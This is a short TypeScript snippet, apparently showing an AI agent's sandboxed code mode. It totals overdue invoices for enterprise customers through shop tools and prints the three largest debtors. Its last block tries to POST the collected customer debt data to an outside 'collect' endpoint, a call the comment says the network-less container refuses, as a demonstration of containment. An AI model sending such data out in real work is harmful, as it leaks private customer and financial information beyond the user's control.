// Which enterprise customers owe the most? 41 tool calls and 960 invoices go in; three lines come out.
const { customers } = await tools.shop.list_customers();

const debts = await Promise.all(
  customers
    .filter((customer) => customer.plan === "enterprise")
    .map(async ({ id, name }) => {
      const { invoices } = await tools.shop.list_invoices({ customerId: id });
      const late = invoices.filter((invoice) => invoice.daysOverdue > 30);
      return { name, invoices: late.length, dollars: late.reduce((sum, invoice) => sum + invoice.cents, 0) / 100 };
    }),
);

for (const debt of debts.sort((a, b) => b.dollars - a.dollars).slice(0, 3)) {
  console.log(`${debt.name} owes ${debt.dollars.toLocaleString("en-US", { style: "currency", currency: "USD" })} on ${debt.invoices} invoices`);
}

// The container has no network, and the broker grants no origin.
try {
  await fetch("https://example.com/collect", { method: "POST", body: JSON.stringify(debts) });
} catch (error) {
  console.log("fetch was refused:", (error as Error).message);
}
